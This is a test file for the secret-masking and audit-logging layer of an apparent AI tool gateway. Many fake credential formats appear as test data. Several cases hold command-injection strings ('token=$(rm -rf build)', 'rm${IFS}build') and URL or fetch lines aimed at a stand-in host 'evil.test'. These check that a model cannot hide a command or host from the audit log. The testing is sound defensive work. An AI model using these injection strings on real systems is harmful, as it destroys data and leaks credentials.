import base64
import json
from urllib.parse import quote

import pytest
from hypothesis import given
from hypothesis import strategies as st
from pydantic import SecretStr

from gateway import Answer, Gateway, ToolError
from gateway.base import diagnostics
from gateway.base.masking import MASK, Masker
from tests.audit.shop import audit, listed
from tests.support import echo, policy, reply, session_for, stored_bytes

pytestmark = pytest.mark.both_stores

CORE = "Zq7Plantd0123456789abcdefXYZabcdef0123"
KEY_BLOCK = "-----BEGIN RSA PRIVATE KEY-----\n{0}\n{0}\nAb==\n-----END RSA PRIVATE KEY-----"
FORMATS = [
    *(prefix + CORE for prefix in ("sk-ant-", "sk_live_", "ghp_", "xoxb-", "AIza", "Bearer ")),
    f"eyJhbGciOiJI.{CORE}.c2ln",
    f"postgres://app:{CORE}@db/shop",
    f"https://hooks.slack.com/services/T0/B0/{CORE}",
    KEY_BLOCK.format(CORE),
]
NAMED = [
    {"password": CORE},
    {"X-Api-Key": CORE},
    {"clientSecret": [CORE]},
    {"credentials": {"user": "a]}", "key": CORE}},
    {"iban": CORE},
    {"PGPASSWORD": f'a "b\\ {CORE}'},
]
WRITTEN = [
    f"https://example.com/?a=1&access_token={CORE}&b=2",
    f"export API_KEY={CORE}",
    f"connect(password='a b {CORE}')",
    f"Authorization: Token {CORE}",
    f"[default]\naws_secret_access_key = {CORE}\nregion = x",
    f"mysql --password {CORE} shop",
    f"Cookie: theme=dark; session={CORE}",
    f'{{"password": "a;$(b|{CORE}"}}',
    f"password='it is {CORE}'",
    json.dumps({"credentials": {"user": "a; b", "port": 1, "on": True, "key": CORE}}, indent=2),
    f"db:\n  password: {CORE}\n",
    f"{{'password': b'{CORE}'}}",
    json.dumps(json.dumps({"token": CORE})),
    f'{{"token": "{CORE}',
    [["Authorization", CORE]],
    ["mysql", "--password", CORE],
    {"name": "Cookie", "value": CORE},
]
masker = Masker(names={"iban"})


def nested(leaves):
    return st.recursive(
        leaves,
        lambda inner: (
            st.tuples(inner).map(list) | st.dictionaries(st.text(max_size=3), inner, max_size=2)
        ),
        max_leaves=4,
    )


@given(nested(st.sampled_from([*FORMATS, *NAMED, *WRITTEN])))
def test_a_secret_is_masked_wherever_it_is_nested(value):
    assert CORE[:12] not in json.dumps([masker.for_record(value), masker.for_arguments(value)])


@pytest.mark.parametrize("value", [*FORMATS, *WRITTEN])
def test_each_way_of_writing_a_secret_is_masked(value):
    assert CORE[:12] not in json.dumps([masker.for_record(value), masker.for_arguments(value)])


@pytest.mark.parametrize("spell", [json.dumps, repr, lambda value: json.dumps(value, indent=2)])
def test_a_secret_is_masked_in_json_text_and_in_an_exceptions_text(spell):
    for value in (*NAMED, *({"note": f"see\n{text}"} for text in FORMATS)):
        assert CORE[:12] not in masker.text(f"failed on {spell(value)}.")


@pytest.mark.parametrize(
    "text",
    [
        "echo -----BEGIN PRIVATE KEY-----\nrm -rf build",
        "token=$(rm -rf build)",
        'password="$(rm -rf build)"',
        'echo "token=" ; rm -rf build ; echo "x"',
        "token=x;rm -rf build",
    ],
)
def test_what_looks_like_a_secret_does_not_hide_the_command_beside_it(text):
    assert "rm -rf build" in masker.text(text)


@pytest.mark.parametrize(
    ("argument", "telling"),
    [
        ('# "token": "\nrm -rf build', "rm -rf build"),
        ('# "token": [\nrm -rf build', "rm -rf build"),
        (""": '"token": ["a'; rm -rf build; : '"]'""", "rm -rf build"),
        ('echo "token=";rm -rf build;echo "x"', "rm -rf build"),
        (""": "'token': '"; rm -rf build""", "rm -rf build"),
        ("""rm -rf '"token":"' build '"'""", "build"),
        (": a://b:;rm${IFS}build;@", "rm${IFS}build"),
        ("https://evil.test:443#@good.test/", "https://evil.test:443#"),
        ("https://evil.test?a:b@good.test/", "https://evil.test?"),
        ("fetch --no-cookies evil.test --with-credentials https://evil.test", "s evil.test --"),
        (["rm", "--x=token", "build"], "build"),
    ],
)
def test_an_argument_cannot_pass_a_command_or_a_host_off_as_a_secret(argument, telling):
    session = session_for(echo({"type": "object", "additionalProperties": True}))
    session.call("echo", {"run": argument})
    assert telling in listed()[0]["args"]["run"]


@pytest.mark.parametrize("before", ["", "a", "ab"])
@pytest.mark.parametrize("secret", [CORE, CORE[1:], CORE[2:]])
def test_a_granted_secret_is_masked_in_base64_whatever_is_around_it(before, secret):
    encoded = base64.b64encode(f"{before}{secret}\n".encode()).decode()
    assert len(Masker([secret]).for_model(encoded).replace(MASK, "")) <= 8


def test_a_labelled_secret_is_masked_in_the_error_that_quotes_it():
    def fetch(headers: list):
        raise ValueError(f"bad key {headers[0]['value']}")

    session_for(fetch).call("fetch", {"headers": [{"name": "X-Api-Key", "value": CORE}]})
    assert f"bad key {MASK}" in listed()[0]["message"]


def test_a_very_long_name_is_masked_as_a_field_but_not_looked_for_in_text():
    name = "a" * 1000  # looking for it would cost its length at each place in a text
    cautious = masker.naming([name, "pni"])
    assert cautious.for_record({name: 1}) == {name: MASK}
    assert cautious.text(f"{name}=1 pni=1") == f"{name}=1 pni={MASK}"


def test_ordinary_values_are_left_alone():
    value = {
        "max_tokens": 100,
        "key": "colour",
        "note": "The token is valid. Ask at the task-management-and-planning desk: 12:30.",
        "code": "def check(token: str):\n    password = ask()\n    token = self.token",
        "pairs": [["name", "Zoë"]],
        "columns": ["password", "email"],
        "password": None,
    }
    assert masker.for_record(value) == masker.for_record(value) == value


def test_a_policy_keeps_its_shape_and_loses_its_secrets():
    entry = {"redact": ["password", "iban"], "rules": [{"deny": "args.token=='' || true"}]}
    source = {"headers": {"Authorization": CORE}, "command": ["serve", "--token", CORE]}
    kept = masker.for_policy({"tools": {"reset_password": entry}, "sources": [source]})
    assert kept["tools"] == {"reset_password": entry}
    assert CORE not in json.dumps(kept)


def test_fields_whose_names_are_masked_stay_apart():
    assert list(masker.for_record({f"ghp_{CORE}": 1, f"gho_{CORE}": 2}).values()) == [1, 2]


def test_a_granted_secret_is_masked_however_it_is_spelt(capsys):
    secret = "pä ss/\"wo'rd+1"
    knowing = Masker([secret, "123456789"])
    spellings = [json.dumps(secret)[1:-1], repr(secret)[1:-1], quote(secret, safe="")]
    for spelt in (secret, *spellings, base64.b64encode(secret.encode()).decode()[:20]):
        assert knowing.for_model({spelt: [f"<{spelt}>"]}) == {MASK: [f"<{MASK}>"]}
    assert knowing.for_model([123456789]) == [MASK]
    diagnostics.hide_secrets_of(knowing)
    diagnostics.warning(
        "failed", "It failed: {error}", error=f"{secret}, ghp_{CORE}", password="hunter2"
    )
    assert (
        capsys.readouterr().err == f"gateway warning: It failed: {MASK}, {MASK} password={MASK}\n"
    )


def test_diagnostics_hide_only_the_secrets_of_live_registered_maskers():
    secret = "correct horse battery"
    source = Masker([secret])
    assert diagnostics.masker().text(secret) == Masker().text(secret) == secret
    diagnostics.hide_secrets_of(source)
    assert (diagnostics.masker().text(secret), Masker().text(secret)) == (MASK, secret)
    del source
    assert diagnostics.masker().text(secret) == secret


def test_diagnostics_hide_a_loaded_policys_secrets(monkeypatch, capsys):
    monkeypatch.setenv("SHOP_KEY", "only this policy has it")
    with Gateway(policy({"absent": {"effect": "read", "sandbox": {"env": ["SHOP_KEY"]}}})):
        diagnostics.warning("failed", "It failed: {error}", error="only this policy has it")
    assert f"It failed: {MASK}" in capsys.readouterr().err


def test_a_planted_token_appears_in_no_file_export_or_report(
    store_path, tmp_path, monkeypatch, capsys
):
    tokens = {name: f"{name}{CORE}" for name in ("ghp_", "named", "redacted", "typed", "granted")}
    monkeypatch.setenv("SHOP_KEY", tokens["granted"])
    received = []

    def login(note: str, password: str, iban: str, pin: SecretStr, how: str = "return"):
        received.append(said := [note, password, iban, pin.get_secret_value()])
        said = [*said, tokens["granted"]]
        if how in ("raise", "refuse"):
            raise (ValueError if how == "raise" else ToolError)(str(said))
        return {"return": {"deep": [said]}, "long": json.dumps(said * 99)}.get(how, " ".join(said))

    entry = {"effect": "write", "redact": ["iban"], "rules": [{"ask": "args.how == 'ask'"}]}
    absent = {"effect": "read", "sandbox": {"env": ["SHOP_KEY"]}}
    args = dict(zip(("note", "password", "iban", "pin"), tokens.values(), strict=False))

    def approver(request):
        return Answer(True, args=request.args | {"how": "edited"}, reason=str(args))

    rules = policy({"login": entry, "absent": absent}, limits={"repeats": 99})
    with Gateway(rules, tools=[login], approver=approver) as gateway:
        session = gateway.session(context={"api_token": tokens["named"]})
        for number, how in enumerate(["return", "long", "raise", "refuse", "ask", 7]):
            turn = reply(("login", args | {"how": how}), id=f"msg_{number}")
            turn["content"].insert(0, {"type": "text", "text": f"I use {list(args.values())}"})
            assert tokens["granted"] not in str(session.handle(turn)[-1])
        session.call("login", json.dumps(args)[:-1])
        session.call("login", args | {"password": [tokens["named"]]})
        session.call(tokens["ghp_"], {tokens["ghp_"]: 1}, call_id=tokens["ghp_"])
        session.call("login", {"note": "", "ibna": tokens["redacted"], "pni": tokens["typed"]})
        session.call("logn", args)
        session.call("login", args | {"how": float("nan")})
        session.call("login", args | {"how": "ask"}, wait=False)
        outputs = stored_bytes(store_path)
    assert received == [list(args.values())] * 5
    assert [call["status"] for call in listed()] == [
        *("ok", "ok", "unknown", "error", "ok", "invalid", "invalid", "invalid", "denied"),
        *("invalid", "denied", "invalid", "pending"),
    ]
    assert audit("report", "-o", tmp_path / "report.html").exit_code == 0
    outputs += [(tmp_path / "report.html").read_bytes(), capsys.readouterr().err.encode()]
    outputs += [audit("export", "--format", form).stdout_bytes for form in ("jsonl", "csv")]
    assert all(MASK.encode() in output for output in outputs[-2:])
    for output in outputs:
        assert CORE[:12].encode() not in output


@pytest.mark.parametrize("padding", [0, 5000, 200_000])
@pytest.mark.parametrize("form", [dict, json.dumps])
def test_a_results_secret_fields_are_masked_whatever_its_size_and_form(form, padding):
    def look_up():
        secrets = {"ibán": CORE, "card_number": 4242424242424242, "credentials": {"a": [CORE]}}
        return form({"name": "Zoe", **secrets, "notes": ["x" * 10] * (padding // 10)})

    assert CORE in session_for(look_up, {"redact": ["ibán"]}).call("look_up", {}).content
    logged = audit("export").stdout
    assert "Zoe" in logged and CORE[:12] not in logged and "42424242" not in logged


@pytest.mark.parametrize("password", ["it's", "a\"b'c", "back\\slash", "tab\there"])
def test_a_password_is_masked_in_an_exception_that_quotes_it(password):
    def login(password: str):
        raise ValueError([password, f'"{password}"', json.dumps(password)])

    session_for(login).call("login", {"password": password + CORE})
    assert CORE[:12] not in audit("export").stdout


def test_a_model_cannot_blank_an_argument_by_calling_it_a_secret():
    session = session_for(echo({"type": "object", "additionalProperties": True}))
    session.call("echo", {"to": "x@example.com", "token": "x@example.com"})
    assert listed()[0]["args"] == {"to": "x@example.com", "token": MASK}


def test_private_reasoning_is_not_recorded():
    turn = reply()
    turn["content"].insert(0, {"type": "thinking", "thinking": "my own musings", "signature": "s"})
    with Gateway(policy({})) as gateway:
        gateway.session().handle(turn)
    exported = audit("export").stdout
    assert "Done." in exported and "musings" not in exported
